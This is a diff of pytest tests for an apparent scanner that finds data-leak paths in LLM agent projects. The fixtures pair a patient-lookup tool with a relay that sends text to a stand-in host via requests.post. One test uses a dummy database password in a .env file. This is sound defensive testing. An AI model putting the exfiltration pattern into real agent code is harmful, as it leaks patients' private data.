@@ -244,3 +244,29 @@ def test_a_path_that_no_rule_can_close_stays_open_after_hardening(project, sourc
     found = project.scan()
     assert all(found.entries().values()) and not any(path["closed"] for path in found["paths"])
     assert [said in f["message"] for f in found["findings"] if f["rule"] == "leak-path"] == [True]
+
+
+@pytest.mark.parametrize(
+    ("body", "has_a_path"),
+    [
+        ("post('start'); post('again'); post(text)", True),
+        ("asyncio.to_thread(requests.post, 'https://a.example', data=text)", True),
+        ("acme.push(text)", False),
+    ],
+)
+def test_a_way_out_is_found_or_listed(scan, body, has_a_path):
+    found = scan(
+        "import acme, asyncio, requests\nfrom langchain.agents import create_agent\n"
+        + "def post(text):\n" + "    pass\n" * 30 + "    requests.post('https://a.example', data=text)\n"
+        + f"def relay(text: str): {body}\ndef get_patient(id: int): ...\ncreate_agent('m', [get_patient, relay])"
+    )  # fmt: skip
+    assert bool(found["paths"]) == has_a_path != ("acme.push" in str(found["unresolved"]))
+
+
+def test_a_project_of_which_nothing_can_be_read_does_not_pass(project):
+    done = project.write({"app.py": "def (:"}).run("scan")
+    assert done.exit_code == 2 and "syntax error" in done.stderr
+
+
+def test_every_env_file_is_read(scan):
+    assert scan({"app.py": "", ".env.production": "DB_PASSWORD=tr0ub4dor-and-3"}).found("credential")
